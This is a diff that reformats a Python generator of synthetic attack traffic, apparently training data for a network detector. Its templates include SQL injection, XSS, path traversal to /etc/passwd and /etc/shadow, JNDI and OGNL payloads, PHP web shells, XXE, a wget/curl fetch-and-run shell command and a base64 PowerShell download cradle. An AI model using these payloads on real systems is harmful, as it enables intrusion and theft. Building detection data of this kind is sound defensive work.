@@ -25,7 +25,10 @@ _EXECUTABLES = (
 
 
 def _command(rng: Random) -> str:
-    fetch = f"cd /tmp; {rng.choice(('wget', 'curl -O'))} http://{text.address(rng)}/{text.token(rng, 1, 6)}.sh; chmod 777 *; sh *.sh"
+    fetch = (
+        f"cd /tmp; {rng.choice(('wget', 'curl -O'))} http://{text.address(rng)}/{text.token(rng, 1, 6)}.sh; chmod "
+        "777 *; sh *.sh"
+    )
     return rng.choice(
         (
             *_COMMANDS,
@@ -40,12 +43,19 @@ def _command(rng: Random) -> str:
 def _output(rng: Random) -> str:
     user = rng.choice(("root", "www-data", "apache", rng.choice(text.WORDS)))
     number = rng.choice((0, 33, 1000))
-    return rng.choice((
-        f"uid={number}({user}) gid={number}({user}) groups={number}({user})\n", f"{user}\n", "nt authority\\system\r\n",
-        "root:x:0:0:root:/root:/bin/bash\ndaemon:x:1:1:daemon:/usr/sbin:/usr/sbin/nologin\n",
-        f"Linux {rng.choice(text.WORDS)} {rng.randint(2, 6)}.{rng.randrange(20)}.0 #1 SMP x86_64 GNU/Linux\n",
-        f"total {rng.randrange(99)}\ndrwxr-xr-x 2 {user} {user} 4096 Jan 5 .\n-rw-r--r-- 1 {user} {user} 220 Jan 5 {rng.choice(text.WORDS)}\n",
-    ))  # fmt: skip
+    return rng.choice(
+        (
+            f"uid={number}({user}) gid={number}({user}) groups={number}({user})\n",
+            f"{user}\n",
+            "nt authority\\system\r\n",
+            "root:x:0:0:root:/root:/bin/bash\ndaemon:x:1:1:daemon:/usr/sbin:/usr/sbin/nologin\n",
+            f"Linux {rng.choice(text.WORDS)} {rng.randint(2, 6)}.{rng.randrange(20)}.0 #1 SMP x86_64 GNU/Linux\n",
+            (
+                f"total {rng.randrange(99)}\ndrwxr-xr-x 2 {user} {user} 4096 Jan 5 .\n-rw-r--r-- 1 {user} {user} "
+                f"220 Jan 5 {rng.choice(text.WORDS)}\n"
+            ),
+        )
+    )
 
 
 def _injection(rng: Random) -> str:
@@ -56,45 +66,54 @@ def _injection(rng: Random) -> str:
     )
     columns = ",".join(
         rng.choices(
-            (
-                "NULL",
-                "1",
-                "2",
-                "user()",
-                "database()",
-                "version()",
-                "@@version",
-                "password",
-                "concat(0x7e,table_name)",
-            ),
+            ("NULL", "1", "2", "user()", "database()", "version()", "@@version", "password", "concat(0x7e,table_name)"),
             k=rng.randint(1, 5),
         )
     )
-    sql = rng.choice((
-        f"OR {n}={n}", "or '1'='1", f"AND SLEEP({n % 9})", f"UNION ALL SELECT {columns}", f"ORDER BY {n % 20}",
-        f"union select {columns} from {rng.choice(('users', 'information_schema.tables'))}", "; WAITFOR DELAY '0:0:5'",
-        f"AND ascii(substr((select {word} from users limit 0,1),{n % 30},1))>{n % 127}", f"and updatexml(1,concat(0x7e,({columns})),1)",
-    ))  # fmt: skip
-    return rng.choice((
-        f"{breakout} {sql}{rng.choice(('-- -', '#', '--', ''))}", f"{breakout} {sql.lower()}#", f"{breakout} {sql.upper()}-- ",
-        f"<script>alert({rng.choice((n, 'document.cookie'))})</script>", f'"><img src=x onerror=alert({n})>', f"<svg onload=prompt({n})>",
-        rng.choice(("../", "..\\", "....//")) * rng.randint(2, 8) + rng.choice(("etc/passwd", "windows/win.ini", "etc/shadow", "WEB-INF/web.xml")),
-        f"{rng.choice((';', '|', '127.0.0.1 && ', '`', '$('))}{_command(rng)}", _command(rng),
-        f"${{jndi:{rng.choice(('ldap', 'rmi', 'dns'))}://{text.address(rng)}:1389/{word}}}",
-        f"%{{(#a=@java.lang.Runtime@getRuntime().exec('{_command(rng)}'))}}", f"php://filter/convert.base64-encode/resource={word}.php",
-        f"<?php {rng.choice(('system', 'eval', 'passthru', 'shell_exec'))}($_{rng.choice(('GET', 'POST', 'REQUEST'))}['{word}']); ?>",
-        f"@eval(base64_decode($_POST[{word}]));&{word}={text.encoded(rng, 60, 400)}", f"system('{_command(rng)}');",
-        '<?xml version="1.0"?><!DOCTYPE a [<!ENTITY x SYSTEM "file:///etc/passwd">]><a>&x;</a>',
-    ))  # fmt: skip
+    sql = rng.choice(
+        (
+            f"OR {n}={n}",
+            "or '1'='1",
+            f"AND SLEEP({n % 9})",
+            f"UNION ALL SELECT {columns}",
+            f"ORDER BY {n % 20}",
+            f"union select {columns} from {rng.choice(('users', 'information_schema.tables'))}",
+            "; WAITFOR DELAY '0:0:5'",
+            f"AND ascii(substr((select {word} from users limit 0,1),{n % 30},1))>{n % 127}",
+            f"and updatexml(1,concat(0x7e,({columns})),1)",
+        )
+    )
+    return rng.choice(
+        (
+            f"{breakout} {sql}{rng.choice(('-- -', '#', '--', ''))}",
+            f"{breakout} {sql.lower()}#",
+            f"{breakout} {sql.upper()}-- ",
+            f"<script>alert({rng.choice((n, 'document.cookie'))})</script>",
+            f'"><img src=x onerror=alert({n})>',
+            f"<svg onload=prompt({n})>",
+            rng.choice(("../", "..\\", "....//")) * rng.randint(2, 8)
+            + rng.choice(("etc/passwd", "windows/win.ini", "etc/shadow", "WEB-INF/web.xml")),
+            f"{rng.choice((';', '|', '127.0.0.1 && ', '`', '$('))}{_command(rng)}",
+            _command(rng),
+            f"${{jndi:{rng.choice(('ldap', 'rmi', 'dns'))}://{text.address(rng)}:1389/{word}}}",
+            f"%{{(#a=@java.lang.Runtime@getRuntime().exec('{_command(rng)}'))}}",
+            f"php://filter/convert.base64-encode/resource={word}.php",
+            (
+                f"<?php {rng.choice(('system', 'eval', 'passthru', 'shell_exec'))}("
+                f"$_{rng.choice(('GET', 'POST', 'REQUEST'))}['{word}']); ?>"
+            ),
+            f"@eval(base64_decode($_POST[{word}]));&{word}={text.encoded(rng, 60, 400)}",
+            f"system('{_command(rng)}');",
+            '<?xml version="1.0"?><!DOCTYPE a [<!ENTITY x SYSTEM "file:///etc/passwd">]><a>&x;</a>',
+        )
+    )
 
 
 def web_attack(rng: Random) -> Session:
     """The clients and servers are those of ordinary browsing, so that only the attack tells them apart."""
     host, port = ordinary.site(rng)
     injection = _injection(rng)
-    escaped = rng.choice(
-        (quote_plus(injection), quote(injection, safe=""), quote(injection, safe="/(),=;:@$*'{}"))
-    )
+    escaped = rng.choice((quote_plus(injection), quote(injection, safe=""), quote(injection, safe="/(),=;:@$*'{}")))
     form, client = ordinary.form(rng, escaped), rng.choice((browser, browser, tool))(rng)
     if rng.random() < 0.1:
         client = (
@@ -108,17 +127,11 @@ def web_attack(rng: Random) -> Session:
             ),
             client[1],
         )
-    target, body = (
-        (ordinary.path(rng), form.encode()) if rng.random() < 0.35 else (f"{ordinary.path(rng)}?{form}", b"")
-    )
+    target, body = (ordinary.path(rng), form.encode()) if rng.random() < 0.35 else (f"{ordinary.path(rng)}?{form}", b"")
     answer = response(
-        rng,
-        rng.choice((messages.page(rng), _output(rng).encode())),
-        status=rng.choice((200, 200, 200, 403, 404, 500)),
+        rng, rng.choice((messages.page(rng), _output(rng).encode())), status=rng.choice((200, 200, 200, 403, 404, 500))
     )
-    return Session(
-        port, [(0, request(rng, client, host, target, body, referer=rng.random() < 0.4)), (1, answer)]
-    )
+    return Session(port, [(0, request(rng, client, host, target, body, referer=rng.random() < 0.4)), (1, answer)])
 
 
 def _implant(rng: Random) -> tuple[str, list[str]]:
@@ -133,16 +146,30 @@ def _implant(rng: Random) -> tuple[str, list[str]]:
             "Mozilla/4.0 (compatible; Win32; WinHttp.WinHttpRequest.5)",
         )
     )
-    return agent, rng.choice((
-        ["Accept: */*", "Accept-Encoding: gzip, deflate", "User-Agent: {agent}", "Host: {host}", "Connection: Keep-Alive"],
-        ["User-Agent: {agent}", "Host: {host}", "Cache-Control: no-cache"],
-        ["Accept: */*", "User-Agent: {agent}", "Host: {host}", "Connection: Keep-Alive", "Cache-Control: no-cache"],
-        ["Cache-Control: no-cache", "Connection: Keep-Alive", "Pragma: no-cache", "User-Agent: {agent}", "Host: {host}"],
-        ["Connection: Keep-Alive", "User-Agent: {agent}", "Host: {host}"],
-        ["Host: {host}", "Connection: Keep-Alive"],
-        ["Host: {host}", "Expect: 100-continue", "Connection: Keep-Alive"],
-        ["User-Agent: {agent}", "Host: {host}", "Accept: */*", "Connection: close"],
-    ))  # fmt: skip
+    return agent, rng.choice(
+        (
+            [
+                "Accept: */*",
+                "Accept-Encoding: gzip, deflate",
+                "User-Agent: {agent}",
+                "Host: {host}",
+                "Connection: Keep-Alive",
+            ],
+            ["User-Agent: {agent}", "Host: {host}", "Cache-Control: no-cache"],
+            ["Accept: */*", "User-Agent: {agent}", "Host: {host}", "Connection: Keep-Alive", "Cache-Control: no-cache"],
+            [
+                "Cache-Control: no-cache",
+                "Connection: Keep-Alive",
+                "Pragma: no-cache",
+                "User-Agent: {agent}",
+                "Host: {host}",
+            ],
+            ["Connection: Keep-Alive", "User-Agent: {agent}", "Host: {host}"],
+            ["Host: {host}", "Connection: Keep-Alive"],
+            ["Host: {host}", "Expect: 100-continue", "Connection: Keep-Alive"],
+            ["User-Agent: {agent}", "Host: {host}", "Accept: */*", "Connection: close"],
+        )
+    )
 
 
 def _controller(rng: Random) -> tuple[str, int]:
@@ -171,14 +198,7 @@ def check_in(rng: Random) -> Session:
         "/"
         + folder
         + rng.choice(
-            (
-                "gate.php",
-                "index.php",
-                "panel/post.php",
-                f"{text.token(rng, 2, 8)}.php",
-                text.token(rng, 4, 30),
-                "",
-            )
+            ("gate.php", "index.php", "panel/post.php", f"{text.token(rng, 2, 8)}.php", text.token(rng, 4, 30), "")
         )
     )
     data = rng.choice(
@@ -207,11 +227,17 @@ def check_in(rng: Random) -> Session:
 def second_stage(rng: Random) -> Session:
     host, port = _controller(rng)
     folder = rng.choice(("", "wp-content/uploads/", "wp-includes/", "images/", text.token(rng, 2, 9) + "/"))
-    target = f"/{folder}{rng.choice((text.token(rng, 1, 10), rng.choice(text.WORDS)))}{rng.choice(('.exe', '.exe', '.dll', '.bin', '.png', '.ps1', '.dat', '', '/'))}"
-    script = f"$c = New-Object System.Net.WebClient; IEX ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String('{text.encoded(rng, 300, 900)}')))"
-    body = rng.choice(
-        (_EXECUTABLES[0], _EXECUTABLES[0], _EXECUTABLES[1], script.encode(), b"")
-    ) + rng.randbytes(rng.randint(3000, 9000))
+    target = (
+        f"/{folder}{rng.choice((text.token(rng, 1, 10), rng.choice(text.WORDS)))}"
+        f"{rng.choice(('.exe', '.exe', '.dll', '.bin', '.png', '.ps1', '.dat', '', '/'))}"
+    )
+    script = (
+        "$c = New-Object System.Net.WebClient; IEX ([Text.Encoding]::UTF8.GetString([Convert]::FromBase64String("
+        f"'{text.encoded(rng, 300, 900)}')))"
+    )
+    body = rng.choice((_EXECUTABLES[0], _EXECUTABLES[0], _EXECUTABLES[1], script.encode(), b"")) + rng.randbytes(
+        rng.randint(3000, 9000)
+    )
     kind = rng.choice(
         ("application/octet-stream", "application/x-msdownload", "application/x-msdos-program", "text/plain")
     )
@@ -230,11 +256,24 @@ def remote_control(rng: Random) -> Session:
         return Session(port, [(0, length + hello), (1, rng.randbytes(rng.randint(1, 20)))])
     if style == 1:
         return Session(port, [(1, rng.randbytes(3) + b"\0"), (1, _EXECUTABLES[0] + rng.randbytes(8000))])
-    banner, prompt = rng.choice((
-        (f"Microsoft Windows [Version {rng.choice(('6.1.7601', '10.0.19045.3803', '5.1.2600'))}]\r\n(c) Microsoft Corporation. All rights reserved.\r\n\r\n", rng.choice(("C:\\Windows\\system32>", f"C:\\Users\\{rng.choice(text.WORDS)}>"))),
-        ("", f"PS C:\\Users\\{rng.choice(text.WORDS)}> "), ("/bin/sh: 0: can't access tty; job control turned off\n", "$ "), ("", ""),
-        ("bash: no job control in this shell\n", f"{rng.choice(('root', 'www-data'))}@{rng.choice(text.WORDS)}:/var/www# "),
-    ))  # fmt: skip
+    banner, prompt = rng.choice(
+        (
+            (
+                (
+                    f"Microsoft Windows [Version {rng.choice(('6.1.7601', '10.0.19045.3803', '5.1.2600'))}]\r\n("
+                    "c) Microsoft Corporation. All rights reserved.\r\n\r\n"
+                ),
+                rng.choice(("C:\\Windows\\system32>", f"C:\\Users\\{rng.choice(text.WORDS)}>")),
+            ),
+            ("", f"PS C:\\Users\\{rng.choice(text.WORDS)}> "),
+            ("/bin/sh: 0: can't access tty; job control turned off\n", "$ "),
+            ("", ""),
+            (
+                "bash: no job control in this shell\n",
+                f"{rng.choice(('root', 'www-data'))}@{rng.choice(text.WORDS)}:/var/www# ",
+            ),
+        )
+    )
     victim = int(rng.random() < 0.3)
     turns = [(victim, (banner + prompt).encode())]
     for _ in range(rng.randint(0 if prompt else 1, 3)):
@@ -281,12 +320,7 @@ def ping_tunnel(rng: Random) -> Session:
     def cargo() -> bytes:
         secret = rng.choice((_output(rng), _command(rng), text.words(rng, 10, 80))).encode()
         return rng.choice(
-            (
-                secret,
-                base64.b64encode(secret),
-                secret.hex().encode(),
-                b"SSH-2.0-OpenSSH_8.4\r\n" + rng.randbytes(300),
-            )
+            (secret, base64.b64encode(secret), secret.hex().encode(), b"SSH-2.0-OpenSSH_8.4\r\n" + rng.randbytes(300))
         )
 
     return Session(0, [(index % 2, cargo()) for index in range(rng.randint(2, 12))], ICMP)
